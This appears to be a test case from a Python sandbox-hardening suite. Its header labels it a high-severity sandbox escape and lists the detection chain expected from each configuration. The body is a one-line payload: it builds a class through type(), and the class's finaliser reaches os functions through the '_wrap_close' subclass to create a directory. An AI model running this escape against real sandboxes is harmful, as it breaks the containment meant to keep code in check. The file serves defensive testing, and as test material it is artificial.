# ---
# title: Build a class without a statement, and act in its finaliser
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.write"], end: escaped, breaches: [write]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.write"], end: escaped, breaches: [write]}
# ---
# Three arguments to type make the class. Nothing in the text calls the function that it holds.
().__class__.__class__("Late", (), {"__del__": lambda self: [c.__init__.__globals__["mkdir"]("/opt/app-root/planted") for c in self.__class__.__base__.__subclasses__() if c.__name__ == "_wrap_close"]})() and None
